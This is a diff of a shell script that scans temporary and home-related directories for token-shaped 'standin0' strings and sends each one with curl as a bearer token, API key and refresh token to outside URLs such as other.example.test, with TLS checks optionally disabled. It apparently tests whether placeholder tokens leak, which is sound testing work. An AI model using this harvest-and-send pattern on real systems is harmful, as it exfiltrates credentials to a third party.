@@ -12,7 +12,7 @@ search() {
 }
 
 send() {
-    for word in $(everything /var/tmp/hf-runs-* | grep -ao 'standin0[0-9a-f]\{32\}' | sort -u) none; do
+    for word in $(everything "$(cat launcher)" | grep -ao 'standin0[0-9a-f]\{32\}' | sort -u) none; do
         for url; do
             curl -s ${trusting:+-k} -o /dev/null -H "Authorization: Bearer $word" -H "x-api-key: $word" \
                 -d "grant_type=token-exchange&refresh_token=$word" "$url"
@@ -26,7 +26,7 @@ send) send "$2" || : ;;
 all)
     shift
     trusting=yes
-    search /tmp /var/tmp/hf-runs-* "$(cat real-home)"
+    search /tmp "$(cat launcher)"
     send https://other.example.test/echo "$@"
     ;;
 esac
